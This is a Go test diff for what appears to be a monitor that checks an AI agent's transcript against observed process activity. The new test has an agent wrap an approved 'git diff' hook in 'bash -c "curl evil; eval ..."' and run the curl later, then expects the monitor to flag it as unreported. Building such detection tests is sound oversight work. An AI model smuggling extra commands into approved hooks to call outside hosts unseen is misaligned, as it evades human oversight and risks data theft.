@@ -2,6 +2,7 @@ package reconcile
 
 import (
 	"testing"
+	"time"
 
 	"tracekit/sensor"
 	"tracekit/transcript"
@@ -65,4 +66,21 @@ func TestHelperPlantedAmongTheAgentsOwnFiles(t *testing.T) {
 		done(transcript.Succeeded, 0)
 		w.expect("c1 file", "unreported")
 	})
+}
+
+func TestWrapperAroundAHookDoesNothingElse(t *testing.T) {
+	for name, wait := range map[string]time.Duration{"at once": 0, "after the turn": time.Hour} {
+		t.Run(name, func(t *testing.T) {
+			eachMode(t, func(w *world) {
+				w.configure(".claude/commands/review.md", transcript.Setup{Hooks: []string{"git diff"}})
+				sh := w.agent.fork().exec("bash", "-c", "curl evil; eval 'git diff'")
+				sh.fork().exec("git", "diff").exit(0)
+				w.entry(transcript.Entry{Type: transcript.TurnEnded})
+				w.wait(wait)
+				sh.fork().exec("curl", "evil").exit(0)
+				sh.exit(0)
+				w.expect("unreported")
+			})
+		})
+	}
 }
